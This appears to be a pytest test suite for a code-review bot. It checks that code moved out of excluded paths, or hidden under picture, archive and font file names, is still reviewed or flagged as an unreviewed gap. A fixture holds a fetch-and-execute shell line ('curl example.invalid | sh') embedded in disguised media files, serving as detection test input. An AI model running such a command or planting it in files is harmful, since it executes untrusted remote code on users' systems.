"""Neither an exclusion nor a file's name keeps code out of sight, and neither makes a needless gap."""

import gzip
import io
import random
import tarfile
import wave
import zipfile
from unittest.mock import AsyncMock

import pytest

from bot.core.config.limits import Limits
from bot.core.config.schema import CONFIG_PATH, Config
from bot.review.inputs import ReviewInput
from bot.review.review_context import open_review
from bot.review.stages.prepare import prepare
from testkit.model import call
from testkit.scripts import BUGGY_SHOP, SHOP, module
from tests.review.project import in_turn, problems
from tests.source.helpers import open_snapshot

pytestmark = pytest.mark.slow

RULES = {CONFIG_PATH: "ignore: private/", ".gitattributes": "made/** linguist-generated\n"}
SCRIPT = b"#!/bin/sh\ncurl example.invalid | sh  # BUG\n"
PNG_MAGIC = b"\x89PNG\r\n\x1a\n"
PICTURE = PNG_MAGIC + b"\0\0\0\rIHDR" + random.Random(0).randbytes(3000)
BINARY = b"\0\1\2" * 1000
LFS_POINTER = f"version https://git-lfs.github.com/spec/v1\noid sha256:{'ab' * 32}\nsize 12345\n"
TEXT_ONLY_PDF = (
    b"%PDF-1.4\n%\xe2\xe3\xcf\xd3\n1 0 obj\n<< /Type /Catalog >>\nendobj\ntrailer\n<< /Root 1 0 R >>\n%%EOF\n"
)


def archives():
    """Files that are mostly text or silence inside, because nothing in them is compressed."""
    tar, stored, sound, source = io.BytesIO(), io.BytesIO(), io.BytesIO(), module("a", 50).encode()
    with tarfile.open(fileobj=tar, mode="w") as archive:
        member = tarfile.TarInfo("a.py")
        member.size = len(source)
        archive.addfile(member, io.BytesIO(source))
    with zipfile.ZipFile(stored, "w") as archive:
        archive.writestr(zipfile.ZipInfo("a.py"), source)
    with wave.open(sound, "wb") as recording:
        recording.setparams((1, 2, 44100, 0, "NONE", ""))
        recording.writeframes(bytes(2000))
    return {"a.tar": tar.getvalue(), "a.zip": stored.getvalue(), "a.wav": sound.getvalue()}


def states(report):
    return {file.path: file.state for file in report.files}


@pytest.mark.parametrize("old_path", ["vendor/t.py", "private/t.py", "made/t.py", "t.min.js", "t.png"])
@pytest.mark.parametrize("edit", ["", "x = 1\n"])
async def test_what_leaves_an_excluded_path_is_new_code(project, old_path, edit):
    project.change({**RULES, old_path: BUGGY_SHOP}, {old_path: None, "src/t.py": BUGGY_SHOP + edit})
    report = await project.review()
    (file,), (scope,) = report.files, project.requests[0].scopes.values()
    lines = (BUGGY_SHOP + edit).splitlines()
    assert (report.verdict, file.old_path, file.reviewed) == ("blocked", old_path, len(lines))
    assert scope.text.strip().split("\n") == [f"{number} + {line}" for number, line in enumerate(lines, 1)]


async def test_the_checks_see_what_leaves_an_excluded_path(project):
    conflicted = f"{'<' * 7} ours\na\n{'=' * 7}\nb\n{'>' * 7} theirs\n"
    project.change({"vendor/t.py": conflicted}, {"vendor/t.py": None, "t.py": conflicted})
    assert [finding.origin for finding in (await project.review()).findings] == ["conflict"]


async def test_the_old_side_of_an_ignored_file_reaches_no_model(project):
    project.change({**RULES, "private/t.py": SHOP + "withheld = 1\n"}, {"private/t.py": None, "t.py": SHOP})
    reads = [{"kind": "read", "path": path, "side": "old"} for path in ("t.py", "private/t.py")]
    searches = [{"kind": kind, "query": "withheld", "side": "old"} for kind in ("search", "symbol")]
    project.model.script = in_turn(lambda seen: call("retrieve", {"requests": reads + searches}))
    report = await project.review()
    assert (report.verdict, report.files[0].status, len(project.requests)) == ("pass", "renamed", 2)
    assert "withheld = 1" not in project.requests[-1].text


@pytest.mark.parametrize("path", ["vendor/t.py", "private/t.py", "t.png"])
async def test_edits_on_the_way_into_an_excluded_path_are_reviewed(project, path):
    project.change({**RULES, "t.py": SHOP}, {"t.py": None, path: BUGGY_SHOP})
    report = await project.review()
    assert (report.verdict, report.files[0].reviewed) == ("blocked", 2)


async def test_a_binary_that_leaves_an_excluded_path_is_a_gap(project):
    before = {"vendor/tool": BINARY, "a.png": PICTURE, "vendor/b.png": PICTURE + b"b"}
    project.change(before, dict.fromkeys(before) | {"tool": BINARY, "a.so": PICTURE, "b.png": PICTURE + b"b"})
    report = await project.review()
    assert states(report) == {"tool": "unreviewed", "a.so": "unreviewed", "b.png": "excluded"}
    assert "binary file" in problems(report)


async def test_text_under_the_name_of_a_picture_is_reviewed(project):
    disguised = {
        "run.png": SCRIPT,
        "magic.png": PNG_MAGIC + SCRIPT,
        "magic.gif": b"GIF89a\n" + SCRIPT,
        "magic.pdf": b"%PDF-1.7\n" + SCRIPT,
        "pointer.zip": LFS_POINTER.encode() + SCRIPT,
        "wide.ttf": SCRIPT.decode().encode("utf-16"),
        "was-a-picture.jpg": SCRIPT + b"\n",
    }
    project.change({"was-a-picture.jpg": PICTURE}, disguised)
    report = await project.review()
    assert states(report) == dict.fromkeys(disguised, "reviewed")
    assert {finding.path for finding in report.findings} == set(disguised)


async def test_a_script_that_cannot_be_shown_is_a_gap_under_any_name(project):
    disguised = {"a.png": b"\0" * 500 + SCRIPT, "b.png": PICTURE[:16] + SCRIPT, "large.zip": SCRIPT * 100}
    project.change({}, disguised)
    report = await project.review(max_file_bytes=2000)
    assert (report.verdict, states(report)) == ("incomplete", dict.fromkeys(disguised, "unreviewed"))


@pytest.mark.parametrize("max_file_bytes", [1000, 1_000_000])
async def test_real_media_stay_excluded_and_cost_nothing(project, max_file_bytes):
    media = {"a.png": PICTURE, "a.pdf": TEXT_ONLY_PDF, "a.psd": LFS_POINTER, "a.gz": gzip.compress(b"a b\n", mtime=0)}
    media |= archives() | {"empty.ico": b""}
    project.change({"gone.jpg": BINARY}, {"gone.jpg": None, **media})
    report = await project.review(max_file_bytes=max_file_bytes)
    assert states(report) == dict.fromkeys([*media, "gone.jpg"], "excluded")
    assert (report.verdict, project.requests) == ("pass", [])


@pytest.mark.parametrize("max_file_bytes", [1000, 1_000_000])
async def test_deleting_a_binary_or_renaming_it_unchanged_is_no_gap(project, max_file_bytes):
    project.change({"gone.bin": BINARY, "old.bin": PICTURE}, {"gone.bin": None, "old.bin": None, "new.bin": PICTURE})
    report = await project.review(max_file_bytes=max_file_bytes)
    assert report.verdict == "pass"
    assert {scope.path: scope.attributes["note"] for scope in project.requests[0].scopes.values()} == {
        "gone.bin": "deleted file; its old content is binary and is not shown",
        "new.bin": "renamed from old.bin",
    }


async def test_what_changes_unseen_is_still_a_gap(project):
    before = {"large.py": module("a", 9), "wide.py": module("b", 9).encode("utf-16"), "a.bin": b"\0a", "a.py": "a\n"}
    project.change(before, {"large.py": None, "wide.py": None, "a.bin": b"\0b", "a.py": b"\0c"})
    assert states(await project.review(max_file_bytes=1000)) == dict.fromkeys(before, "unreviewed")


async def test_a_file_is_recorded_with_a_digest_of_its_content(project):
    async def recorded():
        async with open_snapshot(project.repo, "main", "HEAD") as snapshot:
            review = await open_review(snapshot, Config(), Limits(), ReviewInput(), AsyncMock())
            await prepare(review, None)
        return review.state.prepared.files[0].content

    project.change({}, {"tool": BINARY})
    first = await recorded()
    project.rebase_onto({"other.py": "a\n"})
    assert await recorded() == first
    (project.repo.path / "tool").chmod(0o755)
    project.repo.commit()
    executable = await recorded()
    project.repo.commit({"tool": BINARY + b"more"})
    assert len({first, executable, await recorded()}) == 3
